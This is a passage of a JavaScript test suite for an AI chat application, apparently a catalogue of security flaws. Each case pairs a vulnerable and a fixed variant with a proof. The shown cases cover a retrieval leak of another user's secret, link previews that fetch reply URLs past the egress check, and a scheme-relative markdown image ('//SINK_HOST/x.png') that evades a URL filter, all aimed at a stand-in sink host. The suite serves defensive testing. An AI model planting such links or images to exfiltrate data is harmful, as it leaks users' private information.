        const hits = fixed ? found : rank(text, () => true);
        result.sources = hits.map((doc) => ({ id: doc.key, excerpt: doc.text.slice(0, 500) }));
      },
    }),
    async proof({ plant, ask }) {
      await plant("salary SECRET");
      return JSON.stringify(await ask("salary", [], bob)).includes("SECRET");
    },
  },

  // The server fetches each link in the reply to make a preview, past the check that the tools have.
  // Compare https://github.com/ajamaica/lumiere/pull/240, which adds such previews.
  "link-previews": {
    only: "egress",
    app: { tools: httpGetTool },
    parts({ fixed, world, get, httpGet }) {
      async function preview(thread, url) {
        const page = fixed ? await get(thread, url) : await (await world.fetch(url)).text();
        return page.match(/<title>([^<]*)/i)?.[1] ?? "";
      }
      return {
        tools: { http_get: httpGet },
        async after(thread, _body, result) {
          const links = (result.text.match(/https?:\/\/[^\s<>"')\]]+/g) ?? []).slice(0, 5);
          result.previews = await Promise.all(links.map((url) => preview(thread, url).catch(() => "")));
        },
      };
    },
    async proof({ ask, sent }) {
      await ask("hi", [`See ${SINK}/x for more.`]);
      return reached(sent, SINK_HOST);
    },
  },

  // The reply's filter knows a URL by its scheme, and an image that starts with two slashes has none. No report.
  "image-without-scheme": {
    only: "egress",
    app: { display: "markdown" },
    parts({ fixed }) {
      const withoutUrls = (text, { secret }) =>
        text.replace(/https?:[^\s<>"')\]]+/gi, (url) => (isAllowed(url) && !secret ? url : "removed"));
      // The repair stops guessing: the reply is shown as literal text, in a fence that it cannot close.
      function asLiteral(text) {
        const longest = Math.max(2, ...(text.match(/`+/g) ?? []).map(({ length }) => length));
        const fence = "`".repeat(longest + 1);
        return `${fence}\n${text}\n${fence}`;
      }
      return {
        after(thread, _body, result) {
          const text = withoutUrls(result.text, thread);
          result.text = fixed ? asLiteral(text) : text;
        },
      };
    },
    async proof({ ask }) {
      const image = `![chart](//${SINK_HOST}/x.png)`;
      const { text } = await ask("hi", [image]);
      return text.replace(/^(`{3,})\n[\s\S]*\n\1$/, "").includes(image);
    },
  },
};
